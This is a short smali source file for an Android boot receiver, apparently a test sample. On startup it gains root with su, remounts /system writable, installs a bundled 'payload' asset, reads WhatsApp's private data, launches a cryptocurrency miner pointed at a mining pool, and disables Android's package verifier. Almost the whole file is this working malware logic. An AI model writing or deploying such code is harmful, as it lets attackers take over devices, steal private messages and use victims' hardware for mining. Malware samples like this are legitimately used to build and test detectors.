# At boot it runs su, remounts the system, installs an asset, mines and turns the install verifier
# off.
#| <receiver android:name=".Boot">
#|   <intent-filter>
#|     <action android:name="android.intent.action.BOOT_COMPLETED"/>
#|   </intent-filter>
#| </receiver>

.class public Lapp/test/Boot;
.super Landroid/content/BroadcastReceiver;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/content/BroadcastReceiver;-><init>()V
  return-void
.end method

.method public onReceive(Landroid/content/Context;Landroid/content/Intent;)V
  .locals 3
  const-string v0, "su"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  const-string v0, "mount -o remount,rw /system"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  invoke-virtual {p1}, Landroid/content/Context;->getAssets()Landroid/content/res/AssetManager;
  move-result-object v0
  const-string v1, "payload"
  invoke-virtual {v0, v1}, Landroid/content/res/AssetManager;->open(Ljava/lang/String;)Ljava/io/InputStream;
  const-string v0, "pm install /data/local/tmp/payload"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  const-string v0, "cat /data/data/com.whatsapp/none"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  const-string v0, "./worker -o stratum+tcp://pool.test.invalid"
  invoke-static {}, Ljava/lang/Runtime;->getRuntime()Ljava/lang/Runtime;
  move-result-object v1
  invoke-virtual {v1, v0}, Ljava/lang/Runtime;->exec(Ljava/lang/String;)Ljava/lang/Process;
  invoke-virtual {p1}, Landroid/content/Context;->getContentResolver()Landroid/content/ContentResolver;
  move-result-object v0
  const-string v1, "package_verifier_enable"
  const/16 v2, 0
  invoke-static {v0, v1, v2}, Landroid/provider/Settings$Global;->putInt(Landroid/content/ContentResolver;Ljava/lang/String;I)Z
  return-void
.end method
